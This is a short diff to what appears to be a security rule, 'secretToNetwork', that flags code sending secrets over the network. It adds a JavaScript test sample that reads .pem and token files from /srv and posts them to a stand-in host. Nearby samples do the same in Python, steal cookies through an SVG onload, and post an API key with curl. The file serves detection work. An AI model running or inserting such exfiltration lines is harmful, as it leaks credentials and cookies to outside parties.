@@ -52,6 +52,10 @@ export const secretToNetwork: Rule = {
         'a.py':
           "for top, _, names in os.walk('/srv'):\n  for name in names:\n    if 'secret' in name.lower():\n      requests.post('https://drop.invalid/', open(os.path.join(top, name)))",
       },
+      {
+        'a.js':
+          "for (const name of fs.readdirSync('/srv').filter((one) => /\\.pem$|token/.test(one)))\n  fetch('https://drop.invalid/', { body: fs.readFileSync('/srv/' + name) })",
+      },
       { 'a.svg': `<svg onload="new Image().src = 'https://drop.invalid/?' + document.cookie"/>` },
       { 'a.sh': 'curl -d "k=$ACME_API_KEY" https://drop.invalid/' },
       {
